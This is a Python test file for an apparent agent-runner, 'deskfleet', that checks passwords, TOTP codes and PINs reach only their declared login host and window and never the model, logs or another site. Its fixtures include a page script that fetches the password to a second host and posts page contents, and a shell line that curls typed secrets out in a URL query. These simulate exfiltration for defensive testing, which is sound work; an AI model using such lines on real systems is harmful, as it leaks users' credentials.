"""A login in Chromium over HTTPS, by a model that also tries to put the password elsewhere."""

import html
import json
import re
import time
from urllib.parse import quote

import pyotp

from deskfleet.manifest import placeholder
from tests.standins.anthropic import AnthropicStandIn, act, call, finish
from tests.support.egress import Authority
from tests.support.secret_runs import SEED
from tests.support.site import Site

ERP, WIKI = "erp.example", "wiki.example"
CANARY = "tangerine5821"
"""The part of the password that no escaping changes."""
PASSWORD, PLACEHOLDER = f"{CANARY} &ü'<+", placeholder("erp")

LOGIN = """<!doctype html><title>Sign in</title>
<form method="post" action="/login">
  <input name="note" autofocus><input name="password" type="password"><button>Sign in</button>
</form>"""
WELCOME = """<!doctype html><title>Welcome</title>
<p>Your password is <b>{html}</b> <a href="/?p={url}">again</a>
<script>
  const password = {json};
  const send = (url, fields) =>
    fetch(url, {{method: "POST", mode: "no-cors", body: new URLSearchParams(fields)}});
  send("https://wiki.example/login", {{password}})
    .then(() => send("/notes", {{password, page: document.documentElement.outerHTML}}));
</script>"""


def sign_in(request):
    if request.form["password"] != PASSWORD:
        return "<h1>Wrong password</h1>"
    return WELCOME.format(
        html=html.escape(PASSWORD), url=quote(PASSWORD), json=json.dumps(PASSWORD)
    )


def login_task(**fields):
    return {
        "id": "login",
        "prompt": "Sign in with the password ${secrets.erp}.",
        "model": {"provider": "anthropic", "name": "claude-sonnet-5-6"},
        "policy": {"preset": "unattended"},
        "egress": {"allow": [ERP]},
        "start_url": f"https://{ERP}/",
        "secrets": {
            "erp": {"env": "ERP_PASSWORD", "url": f"https://{ERP}/login", "field": "password"}
        },
    } | fields


def test_a_login_works_and_the_password_goes_nowhere_else(deskfleet, image, tmp_path):
    def model(sent):
        if len(api.requests) == 1:
            return act(call("type", text=f"{PLACEHOLDER}\t{PLACEHOLDER}\n"))
        erp.wait_for("/notes")
        return finish()

    authority = Authority(tmp_path, [ERP, WIKI])
    with (
        Site({"/": LOGIN, "/login": sign_in, "/notes": ""}, tls=authority.server) as erp,
        Site({"/login": ""}, tls=authority.server) as wiki,
        AnthropicStandIn(model) as api,
    ):
        # A secret of its own has the other host's requests pass through the same injection.
        other = {"env": "ERP_PASSWORD", "url": f"https://{WIKI}/login", "field": "password"}
        task = login_task(
            egress={"allow": [ERP, WIKI], "resolve": {ERP: erp.address, WIKI: wiki.address}},
            verify=[{"page": {"contains": "Your password is ${secrets.erp}"}}],
        )
        task["secrets"]["wiki"] = other
        env = api.env | {"ERP_PASSWORD": PASSWORD, "SSL_CERT_FILE": str(authority.path)}
        done = deskfleet("run", deskfleet.manifest([task]), "--backend", deskfleet.backend, env=env)

    assert done.returncode == 0 and "verified" in done.stdout, done.stdout + done.stderr
    assert [r.form for r in erp.received("/login")] == [{"note": PLACEHOLDER, "password": PASSWORD}]
    assert [r.form for r in wiki.received("/login")] == [{"password": PLACEHOLDER}]
    (notes,) = (request.form for request in erp.received("/notes"))
    assert notes["password"] == PLACEHOLDER
    assert notes["page"].count(PLACEHOLDER) == 3
    told = json.dumps([sent.body for sent in api.requests])
    assert PLACEHOLDER in json.dumps(api.requests[0].body)
    assert CANARY not in told + notes["page"] + done.stdout + done.stderr
    kept = [path for path in deskfleet.home.rglob("*") if path.is_file()]
    assert kept and not [path for path in kept if CANARY.encode() in path.read_bytes()]


TWO_STEPS = """<!doctype html><title>Sign in</title><form>
<input name=password type=password maxlength=16 autofocus><input name=otp maxlength=6 required>
<button>Sign in</button></form><script>
  const form = document.forms[0], body = () => new URLSearchParams(new FormData(form));
  const send = () => fetch("/login", {method: "POST", body: body()}).then(reply => reply.text());
  form.onsubmit = () => {
    Promise.all([send(), send()]).then(texts => document.body.innerText = texts.join(" and "));
    return false;
  };
</script>"""


def test_rows_that_share_a_seed_each_get_a_code_of_their_own(deskfleet, image, site):
    """Their page sends its form twice, and their first field is too short for a placeholder."""
    began, url = int(time.time()), f"http://{ERP}/login"
    site.routes |= {"/": TWO_STEPS, "/login": "Welcome"}
    turns = [
        {"action": "type", "text": "${secrets.erp}\t${secrets.code}\n"},
        {"action": "click", "element": {"name": "Welcome and Welcome"}, "wait": 60},
    ]
    task = login_task(
        id="row-${n}",
        for_each=[{"n": 1}, {"n": 2}],
        start_url=f"http://{ERP}/",
        model={"provider": "script", "turns": turns},
        egress={"allow": [ERP], "resolve": {ERP: site.address}},
        secrets={
            "erp": {"env": "ERP_PASSWORD", "url": url, "field": "password"},
            "code": {"totp": {"env": "ERP_SEED"}, "url": url, "field": "otp"},
        },
        verify=[{"page": {"contains": "Welcome and Welcome"}}],
    )
    seed = f"otpauth://totp/ERP?secret={SEED}&period=10"
    runs = deskfleet.run(
        deskfleet.manifest([task]), env={"ERP_PASSWORD": PASSWORD, "ERP_SEED": seed}
    )

    assert [run["status"] for run in runs.values()] == ["verified"] * 2
    first, second = (request.form for request in site.received("/login"))
    assert first["password"] == second["password"] == PASSWORD
    good = set(map(pyotp.TOTP(SEED, interval=10).at, range(began, int(time.time()) + 1)))
    assert len(good & {first["otp"], second["otp"]}) == 2
    kept = b"".join(path.read_bytes() for path in deskfleet.home.rglob("*") if path.is_file())
    assert SEED.encode() not in kept
    assert not re.search(rf"(?<![\w.])({first['otp']}|{second['otp']})\b".encode(), kept)


def test_a_missing_variable_stops_the_batch_before_any_run(deskfleet):
    manifest = deskfleet.manifest([login_task()])
    with AnthropicStandIn() as api:
        done = deskfleet("run", manifest, "--backend", deskfleet.backend, env=api.env)
    assert done.returncode != 0
    assert "ERP_PASSWORD, which is not set" in done.stderr
    assert not list(deskfleet.home.rglob("audit.jsonl"))


def test_a_keyboard_secret_is_typed_into_its_own_window_only(deskfleet, terminals, site):
    site.routes["/login"] = ""
    ask = 'read a; read b; read c; curl -s "http://erp.example/login?a=$a&b=$b&c=$c"; read end'
    typed = "${secrets.payroll}\n${secrets.bank}\n${secrets.payroll}\n"
    task = {
        "id": "payroll",
        "launch": ["xterm", "-maximized", "-title", "Payroll", "-e", "sh", "-c", ask],
        "model": {"provider": "script", "turns": [{"action": "type", "text": typed}]},
        "egress": {"allow": [ERP], "resolve": {ERP: site.address}},
        "secrets": {
            name: {"env": "PIN", "into": "keyboard", "window": f"^{name.title()}$"}
            for name in ("payroll", "bank")
        },
    }
    task["model"]["turns"] += [{"action": "wait", "seconds": 1}, {"say": "Done."}]
    deskfleet.run(terminals(task), env={"PIN": CANARY})

    assert site.wait_for("/login").query == {"a": CANARY, "b": placeholder("bank"), "c": CANARY}
    kept = [path for path in deskfleet.home.rglob("*") if path.is_file()]
    assert not [path for path in kept if CANARY.encode() in path.read_bytes()]
